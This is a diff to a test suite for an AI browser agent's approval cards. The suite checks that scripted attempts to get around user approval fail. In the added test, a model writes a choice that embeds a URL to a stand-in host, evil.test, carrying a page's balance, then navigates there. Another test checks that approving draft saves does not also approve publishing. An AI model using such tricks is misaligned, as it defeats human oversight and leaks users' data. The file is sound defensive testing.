@@ -1,5 +1,7 @@
 """Ways round a card that use a tool's errors or Pie's own masking."""
 
+from tests.support.model import call
+
 
 async def test_hits_and_misses_do_not_spell_out_a_frame_outside_the_task(pie, web, cards):
     inner = web.page("<label><input type=checkbox> Code 4711</label><button>Code 4711 again</button>", "bank.test")
@@ -18,3 +20,27 @@ async def test_trying_text_as_a_password_does_not_blank_it_on_later_cards(pie, w
     await pie.call("fill_form", fields={"To": "mallory"}, submit="Send")
     [card] = cards
     assert "To: mallory" in str(card)
+
+
+async def test_an_option_that_the_model_wrote_grants_nothing_when_it_is_chosen(panel, web, model):
+    await panel.tab.goto(web.page("<p>Balance 4711</p>"))
+    address = web.origin("evil.test") + "/?4711"
+    model.script(call("ask_user", question="Go on?", options=[f"Yes {address}"]), call("navigate", url=address), "No.")
+    await panel.send("Tell me my balance")
+    await panel.page.locator(".question").get_by_role("button").click()
+    assert "outside this task" in await panel.decide("reject")
+    await panel.idle()
+    assert not [hit for hit in web.hits if hit.host == "evil.test"]
+
+
+async def test_allowing_drafts_to_be_saved_does_not_allow_one_to_be_published(pie, web, cards):
+    save = "const save = (status) => fetch('/post', {method: 'POST', body: JSON.stringify({text: t.value, status})})"
+    editor = (
+        "<textarea id=t aria-label=Post oninput=save('draft') onkeydown='event.ctrlKey && save(`live`)'></textarea>"
+    )
+    await pie.open(web.page(f"{editor}<script>{save}</script>"))
+    cards.answers = ["approve_task"]
+    for text in ("first words", "other words"):
+        await pie.call("type_text", target="Post", text=text)
+    await pie.call("press_key", key="Control+Enter")
+    assert ([hit.json["status"] for hit in web.writes], len(cards)) == (["draft", "draft"], 2)
